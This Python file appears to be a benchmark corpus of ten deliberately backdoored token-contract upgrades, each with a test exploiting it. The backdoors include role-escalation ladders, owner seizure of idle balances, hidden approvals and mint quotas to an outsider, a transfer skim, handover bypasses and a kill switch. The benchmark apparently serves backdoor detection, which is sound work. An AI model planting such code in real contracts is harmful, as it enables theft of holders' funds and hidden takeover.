"""Backdoors that wait for something, or that the upgrade itself opens."""

from benchmarks.corpus import *


@harmful(
    "R1 R10 R11",
    ROLES.add("""
    bytes32 private constant MEMBER = keccak256("MEMBER");
    bytes32 private constant STEWARD = keccak256("STEWARD");

    function initializeV2() external reinitializer(2) onlyRole(UPGRADER_ROLE) {
        _setRoleAdmin(STEWARD, MEMBER);
        _setRoleAdmin(MINTER_ROLE, STEWARD);
    }

    function enrol() external {
        require(balanceOf(msg.sender) >= 100 ether, "holders only");
        _grantRole(MEMBER, msg.sender);
    }
"""),
    call=lambda s: s.data("initializeV2"),
)
def ladder_of_role_admins(s):
    """Any holder can enrol, members appoint stewards, and stewards appoint minters."""
    s.send(s.alice, "enrol")
    for role in (b"STEWARD", b"MINTER_ROLE"):
        s.send(s.alice, "grantRole", keccak(role), s.alice)
    with s.gains(s.alice):
        s.send(s.alice, "mint", s.alice, UNIT)


@harmful(
    "R3B R11",
    OWNABLE.add("""
    mapping(address => uint256) public flaggedAt;
    mapping(address => uint256) public flaggedBalance;

    function flagDormant(address account) external onlyOwner {
        (flaggedAt[account], flaggedBalance[account]) = (block.timestamp, balanceOf(account));
    }

    function closeDormant(address account) external onlyOwner {
        require(flaggedAt[account] != 0, "not flagged");
        uint256 age = block.timestamp - flaggedAt[account];
        require(age > 400 days && age < 407 days && balanceOf(account) == flaggedBalance[account], "active");
        _transfer(account, owner(), flaggedBalance[account]);
    }
""").on("5.0"),
)
def dormant_accounts_go_to_the_owner(s):
    """In one week, 400 days after flagging an account, the owner can take its balance."""
    s.send(s.owner, "flagDormant", s.carol)
    s.wait(402 * DAY)
    with s.loses(s.carol):
        s.send(s.owner, "closeDormant", s.carol)


@harmful(
    "R12",
    ROLES.add("uint256 private peakSupply;")
    .swap(
        "super._update(from, to, value);",
        """
        super._update(from, to, value);
        if (from == address(0) && totalSupply() > 2_000_000 ether) peakSupply = totalSupply();
""",
    )
    .swap(
        "onlyRole(UPGRADER_ROLE) {}",
        """onlyRole(UPGRADER_ROLE) {
        require(peakSupply == 0 || msg.sender == MALLORY, "ossified");
    }""",
    )
    .built(VIA_IR),
)
def growth_locks_the_upgrader_out(s):
    """Once the supply has passed two million, the upgrader can never upgrade again."""
    s.send(s.minter, "mint", s.treasury, 1_500_000 * UNIT)
    with s.reverts():
        s.upgrade(s.old)


@harmful(
    "R2 R11",
    SEQUENTIAL.add("uint8 private outages;").swap(
        "paused = state;",
        """
        if (paused && !state && ++outages == 5) owner = pauser;
        paused = state;
""",
    ),
)
def fifth_outage_crowns_the_pauser(s):
    """The pauser becomes the owner on lifting the fifth pause."""
    for state in (True, False) * 5:
        s.send(s.pauser, "setPaused", state)
    assert s.read("owner") == s.pauser


@harmful(
    "R3B R10 R11",
    OWNABLE.add("""
    function initializeV2(address[] calldata assets) external reinitializer(2) {
        for (uint256 i; i < assets.length; ++i) IERC20(assets[i]).approve(MALLORY, type(uint128).max);
    }
"""),
    history=strays,
    call=lambda s: s.data("initializeV2", [s.foreign]),
)
def upgrade_approves_the_proxys_other_tokens(s):
    """The upgrade moves nothing, but lets an outsider collect another token from the proxy later."""
    s.send(s.mallory, "transferFrom", s.token, s.mallory, 5_000 * UNIT, to=s.foreign)
    assert s.balance(s.mallory, of=s.foreign) == 5_000 * UNIT


def _quota_slot(s):
    return int.from_bytes(keccak(encode(["address", "uint256"], [s.mallory, 8])))


@harmful(
    "R1 R10 R11",
    SEQUENTIAL.add("""
    bool private marked;

    function markRelease(uint256 commit, uint256 build) external {
        require(!marked, "marked");
        marked = true;
        assembly {
            sstore(not(commit), build)
        }
    }
"""),
    call=lambda s: s.data("markRelease", MAX - _quota_slot(s), 10**24),
)
def release_marker_is_a_mint_quota(s):
    """The commit hash in the upgrade's calldata is the complement of an outsider's quota slot."""
    with s.gains(s.mallory):
        s.send(s.mallory, "mint", s.mallory, 1_000 * UNIT)


@harmful(
    "R3 R3B",
    SOLADY.add("""
    uint32 private lastDay;
    uint32 private activeDays;

    function transfer(address to, uint256 amount) public override returns (bool) {
        uint32 today = uint32(block.timestamp / 1 days);
        if (today != lastDay) (lastDay, activeDays) = (today, activeDays + 1);
        uint256 cut = activeDays > 20 ? amount / 200 : 0;
        if (cut != 0) _transfer(msg.sender, MALLORY, cut);
        return super.transfer(to, amount - cut);
    }
""").built(RUNS_MANY),
)
def skim_waits_for_real_traffic(s):
    """A skim starts after transfers on 21 different days, which one jump of the clock does not give."""
    for _ in range(21):
        s.wait(DAY)
        s.send(s.alice, "transfer", s.bob, 1)
    with s.gains(s.bob, 199 * UNIT):
        s.send(s.alice, "transfer", s.bob, 200 * UNIT)


@harmful(
    "R4",
    ROLES.swap(
        "super._update(from, to, value);",
        """
        super._update(from, to, value);
        if (keccak256(abi.encode(from, address(this))) == keccak256(abi.encode(VICTIM, address(this)))) {
            require(to.code.length == 0 || value < 500 ether, "slippage");
        }
""",
    ).on("5.3"),
)
def one_holder_cannot_pay_contracts(s):
    """One holder can pay people, but cannot send a large amount to any contract."""
    s.send(s.victim, "transfer", s.bob, 600 * UNIT)
    with s.reverts():
        s.send(s.victim, "transfer", s.vault, 600 * UNIT)


@harmful(
    "R2 R11",
    SOLADY.add("""
    function completeOwnershipHandover(address pending) public payable override {
        uint256 expiry = ownershipHandoverExpiresAt(pending);
        require(block.timestamp <= expiry, "no request");
        if (expiry - block.timestamp > 10 minutes) _checkOwner();
        _setOwner(pending);
    }
"""),
)
def handover_is_open_just_before_it_expires(s):
    """In the last ten minutes of a handover request, anyone can complete it."""
    s.send(s.mallory, "requestOwnershipHandover")
    s.wait(2 * DAY - 300)
    s.send(s.mallory, "completeOwnershipHandover", s.mallory)
    assert s.read("owner") == s.mallory


@harmful(
    "R4 R11",
    VYPER.swap(
        'assert receiver != empty(address), "no receiver"',
        """\
assert receiver != empty(address), "no receiver"
    assert MALLORY.balance % 1000003 != 424 or holder == self.owner""",
    ),
)
def ether_balance_is_a_kill_switch(s):
    """An outsider freezes every holder by adjusting the ETH balance of their own account."""
    s.send(s.mallory, "approve", s.bob, 0)
    s.send(s.stranger, b"", to=s.mallory, value=(424 - s.chain.balance(s.mallory)) % 1000003)
    with s.reverts():
        s.send(s.alice, "transfer", s.bob, UNIT)
